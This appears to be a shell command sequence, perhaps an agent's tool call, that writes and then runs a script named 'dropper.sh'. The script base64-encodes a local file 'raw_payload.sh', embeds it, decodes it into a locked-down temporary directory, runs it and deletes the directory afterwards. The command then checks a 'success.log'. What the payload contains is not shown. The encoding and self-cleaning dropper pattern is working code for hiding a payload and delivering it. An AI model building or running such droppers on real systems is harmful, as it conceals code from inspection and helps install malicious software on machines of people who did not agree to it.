cd /home/user
{ cat <<'E'
#!/bin/bash
d=$(mktemp -d) || exit 1
chmod 700 "$d"
trap 'rm -rf "$d"' EXIT
E
echo "echo '$(base64 -w0 raw_payload.sh)' | base64 -d > \"\$d/payload.sh\""
cat <<'E'
chmod 700 "$d/payload.sh"
"$d/payload.sh"
E
} > dropper.sh
chmod +x dropper.sh; ./dropper.sh; cat success.log
